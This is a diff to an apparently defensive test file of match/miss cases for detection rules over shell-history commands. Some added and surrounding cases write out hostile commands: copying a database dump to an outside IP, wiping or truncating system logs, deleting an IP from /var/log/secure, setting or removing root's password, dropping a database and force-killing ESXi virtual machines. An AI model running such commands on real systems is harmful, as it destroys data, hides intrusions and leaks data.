@@ -204,6 +204,7 @@ A command sent files to another machine:
     - {action: command, format: shell_history, command: 'scp /tmp/a.sql.gz pat@203.0.113.5:'}
   miss:
     - {action: command, format: shell_history, command: 'scp app.tgz web:/tmp/app.tgz'}
+    - {action: command, format: shell_history, command: cat metrics.txt | nc graphite 2003}
     - {action: command, format: shell_history, command: 'curl -d @query.json localhost:9200'}
 A cron job was planted by a command:
   match:
@@ -336,7 +337,9 @@ A system log was erased or edited:
     - {action: command, format: shell_history, command: echo > /var/log/wtmp}
     - {action: command, format: shell_history, command: sed -i '/203.0.113.5/d' /var/log/secure}
     - {action: command, format: shell_history, command: rm -rf /var/log/*}
+    - {action: command, format: shell_history, command: 'find /var/log -type f -exec truncate -s 0 {} ;'}
   miss:
+    - {action: command, format: shell_history, command: find /var/log -type f -mtime +30 -delete}
     - {action: command, format: shell_history, command: rm /var/log/syslog.4.gz}
     - {action: command, format: shell_history, command: tail /var/log/auth.log > /tmp/a}
     - {action: command, format: shell_history, command: journalctl --vacuum-time=30d}
@@ -418,3 +421,20 @@ A service, a job or the sudoers was set up by hand:
     - {action: command, format: shell_history, command: vi /etc/crontab}
   miss:
     - {action: command, format: shell_history, command: systemctl status a}
+The password of root was set or removed by a command:
+  match:
+    - {action: command, format: shell_history, command: 'echo ''root:abc'' | chpasswd'}
+    - {action: command, format: shell_history, command: passwd -d root}
+  miss:
+    - {action: command, format: shell_history, command: passwd -l root}
+A folder was served to the network by a one-line web server:
+  match:
+    - {action: command, format: shell_history, command: python3 -m http.server 8000}
+  miss:
+    - {action: command, format: shell_history, command: python3 -m http.client}
+Databases were dropped or virtual machines were killed by a command:
+  match:
+    - {action: command, format: shell_history, command: mysql -e "drop database shop"}
+    - {action: command, format: shell_history, command: esxcli vm process kill --type=force --world-id=1}
+  miss:
+    - {action: command, format: shell_history, command: esxcli vm process list}
